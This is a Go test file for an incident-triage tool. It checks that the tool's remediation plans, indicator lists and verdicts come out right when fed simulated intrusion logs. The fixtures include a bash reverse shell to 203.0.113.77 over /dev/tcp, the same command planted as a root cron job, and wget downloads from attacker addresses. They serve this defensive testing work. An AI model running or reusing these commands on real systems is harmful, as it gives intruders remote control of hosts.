package triage

import (
	"maps"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"
	"golang.org/x/tools/txtar"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

func stepsOf(result *finding.Result) (steps []string) {
	for _, r := range result.Recommendations {
		steps = append(steps, string(r.Action)+" "+r.Target)
	}
	return steps
}

func indicatorValues(result *finding.Result) (values []string) {
	for _, indicator := range result.Indicators {
		values = append(values, indicator.Value)
	}
	return values
}

// A case's comment lists the steps that its plan has and lacks, and the values to hunt for and to spare.
func TestRecommendationsCloseFootholdsAndSpareTheHost(t *testing.T) {
	cases, _ := filepath.Glob("testdata/recommendations/*.txtar")
	require.NotEmpty(t, cases)
	for _, name := range cases {
		t.Run(filepath.Base(name), func(t *testing.T) {
			archive, err := txtar.ParseFile(name)
			require.NoError(t, err)
			result := analyze(t, writeCase(t, readHost(t, archive, "intruder"))).Result
			checkShape(t, result)
			listed := func(key string) []string { return strings.Split(expectations(archive)[key], ", ") }
			assert.Subset(t, stepsOf(result), listed("has"))
			assert.Subset(t, indicatorValues(result), listed("hunt"))
			for _, step := range listed("lacks") {
				assert.NotContains(t, stepsOf(result), step)
			}
			for _, value := range listed("spare") {
				assert.NotContains(t, indicatorValues(result), value)
			}
		})
	}
}

func TestARunWithNoModelDoesNotSpeakOfOne(t *testing.T) {
	archive, err := txtar.ParseFile("testdata/recommendations/footholds.txtar")
	require.NoError(t, err)
	c := writeCase(t, readHost(t, archive, "intruder"))
	analysis := analyze(t, c)
	const modelTalk = `(?i)hallucinat|auditor|self-(learn|correct)|\bmodels?\b|\bskill|dropped`
	require.Contains(t, analysis.files, "report.html")
	for name, content := range analysis.files {
		if filepath.Ext(name) != ".json" {
			assert.NotRegexp(t, modelTalk, string(content), name)
		}
	}
	learned, err := os.ReadFile(filepath.Join(c.Workspace, learningLog))
	require.NoError(t, err)
	assert.NotRegexp(t, modelTalk, string(learned))
}

// checkRecommendations holds what must be true of any result's plan and indicators.
func checkRecommendations(t *testing.T, result *finding.Result) {
	t.Helper()
	ids := map[string]bool{}
	for _, f := range result.Findings {
		ids[f.ID] = true
	}
	last := 0
	for _, r := range result.Recommendations {
		place := slices.Index(finding.Actions, r.Action)
		assert.GreaterOrEqual(t, place, last, "%+v is out of order", r)
		last = place
		assert.True(t, r.Target != "" && r.Reason != "" && r.TargetType != "", "%+v is incomplete", r)
		if r.TargetType == finding.OfOther && r.Action != finding.Check {
			assert.NotContains(t, r.Target, "the host", "a host's name may follow it")
		}
		assert.True(t, len(r.Findings) > 0 || r.Action == finding.Collect, "%+v has no finding", r)
		for _, id := range r.Findings {
			assert.True(t, ids[id], "%+v names an unknown finding", r)
		}
		if result.Verdict != finding.Compromised {
			assert.Contains(t, []finding.Action{finding.Preserve, finding.Check, finding.Collect}, r.Action)
		}
	}
	for _, harm := range []string{"lock root", "remove /etc/passwd", "remove /etc/shadow", "remove /etc/crontab", "remove /etc/sudoers", "remove /etc/ssh/sshd_config"} {
		assert.NotContains(t, stepsOf(result), harm)
	}
	for _, stock := range []string{"root", "www-data", "/etc/passwd", "ls", "127.0.0.1"} {
		assert.NotContains(t, indicatorValues(result), stock)
	}
}

func TestAPathThatWasLoggedWithoutItsQuotesIsNotCut(t *testing.T) {
	files := readHost(t, txtar.Parse([]byte(`-- both /var/log/auth.log at=14:07 --
{t} h sudo: bo : TTY=pts/1 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/chmod u+s /tmp/bare name
`)), "intruder")
	require.Contains(t, stepsOf(analyze(t, writeCase(t, files)).Result), "remove /tmp/bare")

	files["/tmp/bare name"] = &hostFile{text: "x", at: installed}
	assert.NotContains(t, stepsOf(analyze(t, writeCase(t, files)).Result), "remove /tmp/bare")
}

func TestAnIndicatorIsFirstSeenAtItsOwnCommand(t *testing.T) {
	s := newSite("web")
	s.guess("web", -time.Minute, attacker)
	s.typed("web", "bo", time.Minute, "wget http://203.0.113.20/a")
	s.typed("web", "bo", 9*time.Minute, "wget -O /tmp/b http://203.0.113.21/b")
	analysis, _ := s.examine(t)
	for _, row := range []string{"203.0.113.20,2024-03-10T14:01:00Z", "203.0.113.21,2024-03-10T14:09:00Z", "PATH_TO_FILE,/tmp/b,2024-03-10T14:09:00Z"} {
		assert.Contains(t, string(analysis.files["iocs.csv"]), row)
	}
}

func TestAHostsFileDoesNotMakeAnIntrudersServerOneOfTheFleet(t *testing.T) {
	const server = "203.0.113.77"
	s := newSite("web", "db")
	s["web/etc/hosts"] = server + " web\n"
	s.guess("web", 0, attacker)
	s.typed("web", "bo", time.Minute, "bash -i >& /dev/tcp/"+server+"/443 0>&1")
	s.login("db", -time.Hour, "cy", server, time.Minute)
	analysis, verdicts := s.examine(t)
	assert.Equal(t, finding.Compromised, verdicts["db"])
	assert.Empty(t, analysis.Hops)
	assert.Contains(t, stepsOf(analysis.Result), "block "+server)
	for _, host := range analysis.Hosts {
		assert.NotContains(t, host.Addresses, server)
	}
}

func TestACopyOfAHostsSettingsIsNoHostToClear(t *testing.T) {
	const job = "* * * * * root bash -c 'bash -i >& /dev/tcp/203.0.113.77/443 0>&1'\n"
	for name, c := range map[string]struct {
		files    map[string]string
		want     finding.Verdict
		isListed bool
	}{
		"a copy":             {nil, finding.NoEvidence, false},
		"with a hostile job": {map[string]string{"x/web/etc/cron.d/a": job}, finding.Compromised, true},
		"with more than etc": {map[string]string{"x/web/var/www/a.html": "a"}, finding.Insufficient, true},
		"of another machine": {map[string]string{"x/web/etc/machine-id": "1\n", "web/etc/machine-id": "2\n"}, finding.Insufficient, true},
	} {
		t.Run(name, func(t *testing.T) {
			s := newSite("web", "db")
			s["x/web/etc/hostname"] = "web\n"
			s["x/web/etc/ssh/sshd_config"] = "PasswordAuthentication no\n"
			maps.Copy(s, c.files)
			analysis, verdicts := s.examine(t)
			require.Contains(t, verdicts, "web (2)")
			assert.Equal(t, c.want, analysis.Verdict)
			assert.Equal(t, c.isListed, strings.Contains(analysis.Summary, "web (2)"), analysis.Summary)
			assert.Equal(t, c.isListed, strings.Contains(string(analysis.files["report.html"]), "<b>web (2)</b> <em>"))
		})
	}
}

func TestAHostsFileDoesNotHideTheHostsOwnTraffic(t *testing.T) {
	const server = "203.0.113.77"
	s := newSite("web", "db")
	s["web/etc/hosts"] = server + " web\n"
	s.flow("sensor", 0, webAt, server, 4<<30)
	analysis, _ := s.examine(t)
	assert.True(t, slices.ContainsFunc(analysis.Findings, func(f finding.Finding) bool { return f.Rule == "bulk_upload" }))
}
